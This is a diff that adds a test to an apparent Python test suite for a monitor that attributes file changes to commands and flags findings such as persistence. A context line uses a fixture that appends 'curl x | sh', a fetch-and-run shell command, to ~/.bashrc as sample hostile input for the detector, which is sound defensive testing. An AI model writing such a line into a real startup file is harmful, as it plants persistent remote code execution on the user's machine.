@@ -82,3 +82,13 @@ def test_a_finding_about_a_file_has_its_hunk():
     trial.edits(trial.command("python fix.py"), "~/.bashrc", "alias l=ls\ncurl x | sh\n")
     [finding] = trial.findings("persistence")
     assert finding.hunk == "@@ -1,1 +1,2 @@\n alias l=ls\n+curl x | sh"
+
+
+def test_a_change_that_no_event_explains_is_the_runs_only_where_events_were_lost():
+    trial = Trial()
+    trial.had("a.py", "1\n")
+    trial.edits(trial.command("python edit.py"), "b.py", "new\n")
+    trial.version("a.py", "2\n", ts=at(trial.tick()))
+    assert rows(trial) == [(2, "b.py", "added", 1, 0)]
+    trial.gap("lost_events", ["file"])
+    assert rows(trial)[1:] == [(None, "a.py", "modified", 1, 1)]
